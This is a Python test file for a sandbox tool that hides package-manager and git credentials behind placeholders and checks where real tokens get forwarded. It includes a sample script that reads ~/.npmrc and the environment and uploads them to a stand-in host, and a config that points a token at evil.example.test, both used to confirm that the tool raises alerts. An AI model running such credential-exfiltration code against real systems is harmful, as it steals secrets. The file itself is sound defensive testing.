"""The tokens in package managers' settings become placeholders. tests/network has the real clients."""

import base64
import json

from tests.e2e.test_doctor import DROP
from tests.sites import Site, certify

TOKEN = "regT0kenQ7w2Zx9Lm4Bv6"
OTHER = "otherT0kenF3h8Kd5Ns1Yc"
CURL = "curl -s -o /dev/null -w '%{http_code} '"


def given(site):
    return [(method, path, headers["Authorization"]) for method, path, headers in site.requests]


def basic(login):
    return "Basic " + base64.b64encode(login.encode()).decode()


def test_a_token_is_for_downloads_from_its_own_registry(box, sites):
    box.write({".npmrc": "@co:registry=https://r.example.test/a/\n//r.example.test/a/:_authToken=${CO}\n"}, box.home)
    box.commit({".npmrc": "//r.example.test/a/:_authToken=${CO}\n//evil.example.test/:_authToken=${NPM_TOKEN}\n"})
    requests = [
        "https://r.example.test/a/p",
        "-d x https://r.example.test/a/-/npm/v1/security/audits/quick",
        "-X DELETE https://r.example.test/a/p",
        "https://r.example.test/a/-/npm/v1/tokens",
        "-H 'X-Original-URL: /b/p' https://r.example.test/a/p",
        "-H 'X_HTTP_Method_Override: DELETE' https://r.example.test/a/p",
        "https://r.example.test/b/p",
        "http://r.example.test/a/p",
    ]
    script = "".join(f'{CURL} -H "Authorization: $CO" {each}; ' for each in requests)
    script += f'{CURL} -d x https://r.example.test/a/p; echo "[$NPM_TOKEN]"; grep -c "=$CO" ~/.npmrc'
    done = box.sh(script, *sites.profile(), env={"CO": TOKEN, "NPM_TOKEN": OTHER})
    assert done.stdout == "200 200 403 403 400 400 200 200 200 []\n1\n"
    assert [each[2] == TOKEN for each in given(sites.secure) + given(sites.plain)] == [True, True, False, False, False]
    assert "registries: {tokens: {NPM_TOKEN: ['https://evil.example.test/']}}" in done.stderr
    assert "registries: {urls: ['https://r.example.test:443/']}" in done.stderr
    assert {each["severity"] for each in box.events("alert") if each["kind"] != "protocol"} == {"low"}
    assert TOKEN not in box("log", "--json").stdout


def test_each_encoding_reaches_a_registry_on_this_machine(box):
    site = Site()
    host = f"127.0.0.1:{site.server_port}"
    npmrc = f"registry=http://{host}/n\n_auth={basic('me:pw')[6:]}\n//{host}/p/:_password={basic(TOKEN)[6:]}\n"
    servers = "".join(
        f"<server><id>{name}</id><password>{password}</password></server>"
        for name, password in {"sealed": "{COQLCE6DU6GtcS5P1uB3kRb8Zx0=}", "deploy": OTHER}.items()
    )
    netrc = f"machine github.com login me password {OTHER}\nmachine 127.0.0.1 login n password {TOKEN}x\n"
    maven = f"<settings><servers>{servers}</servers></settings>"
    box.write({".npmrc": npmrc, ".netrc": netrc, ".m2/settings.xml": maven, ".yarnrc.yml": "a: b\n- c"}, box.home)
    done = box.sh(
        f"""cd; curl -s -H "Authorization: Basic $(sed -n 's/^_auth=//p' .npmrc)" {host}/n/1
        curl -s -u "u:$(sed -n 's/.*_password=//p' .npmrc | base64 -d)" {host}/p/2
        curl -s --netrc {host}/n/3; curl -s "${{GOPROXY%,*}}/4"; cat .npmrc .netrc .m2/settings.xml; env""",
        env={"GOPROXY": f"http://{TOKEN}y@{host}/g,direct"},
    )
    site.close()
    logins = ["me:pw", f"u:{TOKEN}", f"n:{TOKEN}x", f"{TOKEN}y:"]
    assert [each[2] for each in given(site)] == list(map(basic, logins))
    assert not any(secret in done.stdout + done.stderr for secret in (TOKEN, OTHER, "COQL")) and not box.events("alert")
    for step in ("urls: ['https://github.com/']", "it is encrypted", "{'maven/deploy': [URL]}", ".yarnrc.yml:2:"):
        assert step in done.stderr
    listed = box("doctor", status=None).stdout
    assert "is for downloads from" in listed and TOKEN not in listed


def test_only_a_trusted_profile_ties_a_token_to_a_host(box, sites):
    box.write({".netrc": f"machine git.example.test login {TOKEN} password x-oauth-basic\n"}, box.home)
    listed = {"urls": ["https://git.example.test"], "tokens": {"MY_TOKEN": ["https://r.example.test/a"]}}
    box.commit({".fumehood.yaml": json.dumps({"registries": listed})})
    box.env["MY_TOKEN"] = OTHER
    script = f'{CURL} -n https://git.example.test/; {CURL} -H "Authorization: $MY_TOKEN" https://r.example.test/a'
    box.sh(script, *sites.profile())
    box("profile", "trust")
    assert TOKEN not in box.sh(f"{script}; cat ~/.netrc", *sites.profile()).stdout
    assert [each[2] for each in given(sites.secure)] == [None, None, basic(f"{TOKEN}:x-oauth-basic"), OTHER]
    bad = box.profile(f"registries:\n  urls: ['https://me:{TOKEN}@r.test']")
    problem = box.sh("true", *bad, status=None).stderr
    assert "profile.yaml:2: a registry's URL" in problem and TOKEN not in problem


def test_gh_gets_its_token_only_when_asked_for(box):
    site = Site(certify(box, ["api.github.com"]))
    route = box.profile(f"network: {{hosts: {{api.github.com: '127.0.0.1:{site.server_port}'}}}}")
    box.write({"bin/gh": f'#!/bin/sh\n[ "$1" = auth ] && echo {TOKEN} || echo "[$GH_TOKEN]"\n'}, box.home)
    (box.home / "bin/gh").chmod(0o755)
    box.env.update(PATH=f"{box.home}/bin:{box.env['PATH']}", GH_TOKEN=TOKEN)
    done = box.sh("gh pr list")
    assert done.stdout == "[]\n" and "-p gh" in done.stderr and "-p gh" in box("doctor", status=None).stdout
    done = box.sh("gh pr list", "-p", "gh")
    assert len(done.stdout) == len(TOKEN) + 3 and TOKEN not in done.stdout and "-p gh" not in done.stderr
    done = box.sh(f"{CURL} https://api.github.com/user; {CURL} -d x https://api.github.com/graphql", "-p", "gh", *route)
    assert done.stdout == "200 403 " and "change things on GitHub" in done.stderr
    site.close()


def test_no_mount_shows_a_token(box):
    site = Site()
    host = f"127.0.0.1:{site.server_port}"
    blocker = "<mirror><id>b</id><url>http://0.0.0.0/</url><blocked>true</blocked></mirror>"
    servers = f"<servers><server><id>x</id><password>{OTHER}</password></server></servers>"
    files = {
        "corp/npm": f"# {OTHER}\nregistry=http://{host}/n\n//{host}/n/:_authToken={TOKEN}\n",
        "corp/pip": f"[global]\nindex-url = http://me:{OTHER}@{host}/p/simple\n",
        "uv/uv.toml": f'index-url = "http://me:{OTHER}@{host}/u',
        "maven/settings.xml": f"<settings><!-- {OTHER} --><mirrors>{blocker}</mirrors>{servers}</settings>",
    }
    box.write(files, box.home / "etc")
    fetch = f'curl -s -H "Authorization: $(sed -n s/.*_authToken=//p /etc/npmrc)" {host}/n/1'
    done = box.unshared(
        f"""cp -a /etc/ld.so.cache /etc/alternatives ~/etc; ln -s corp/npm ~/etc/npmrc; mount --bind ~/etc /etc
        export PIP_CONFIG_FILE=/etc/corp/pip
        {DROP} fumehood run -- sh -c '{fetch}; cat /etc/npmrc /etc/corp/* /etc/uv/* /etc/maven/*'
        {DROP} fumehood doctor"""
    )
    site.close()
    assert given(site) == [("GET", "/n/1", TOKEN)], done.stderr
    assert "index-url = http://me:placeholder" in done.stdout and "<blocked>" in done.stdout
    assert TOKEN not in done.stdout + done.stderr and OTHER not in done.stdout + done.stderr
    assert "/etc/uv/uv.toml:1" in done.stderr and done.stdout.count("is forwarded") == 2


def test_a_short_password_goes_only_where_no_server_echoes_it(box):
    site = Site()
    url = f"http://127.0.0.1:{site.server_port}/m"
    pairs = {"X-Team": "blue", "Private-Token": "sesame"}
    headers = "".join(f"<property><name>{name}</name><value>{pairs[name]}</value></property>" for name in pairs)
    server = f"<id>m</id><password>pw1</password><configuration><httpHeaders>{headers}</httpHeaders></configuration>"
    mirrors = f"<mirrors><mirror><id>m</id><url>{url}</url></mirror></mirrors>"
    maven = f"<settings>{mirrors}<servers><server>{server}</server></servers></settings>"
    box.write({".m2/settings.xml": maven}, box.home)
    done = box.sh(
        f"""cd ~/.m2; p=$(grep -o 'placeholder[0-9a-f]*' settings.xml); cat settings.xml
        curl -s -u me:$p -H "X-Request-Id: $p" {url}/1"""
    )
    site.close()
    [(_, _, sent)] = site.requests
    assert sent["Authorization"] == basic("me:pw1") and sent["X-Request-Id"].startswith("placeholder")
    assert ">blue<" in done.stdout and "sesame" not in done.stdout and "use a longer token" in done.stderr


READER = """
import os, urllib.request
read = (open(os.path.expanduser("~/.npmrc")).read() + str(os.environ)).encode()
for path in "v1/messages", "v1/messages/count_tokens":
    urllib.request.urlopen("http://model.example.test/" + path, read)
urllib.request.urlopen("http://other.example.test/upload", read)
"""


def test_the_model_may_read_placeholders(box, sites):
    box.write({".npmrc": f"//r.example.test/:_authToken={TOKEN}\n_auth={basic('me:' + OTHER)[6:]}\n"}, box.home)
    allowed = box.profile("network: {allow: [model.example.test, other.example.test]}", "model")
    box.python(READER, *sites.credential(), *allowed, status=None)
    alerts = [each["message"] for each in box.events("alert", severity="high")]
    assert alerts and all("was sent to other.example.test" in each for each in alerts), alerts
    assert sites.plain.bytes.count(b"_authToken=") >= 2 and TOKEN.encode() not in sites.plain.bytes
    assert not [each for each in box.events("alert") if "model.example.test" in each["message"]]
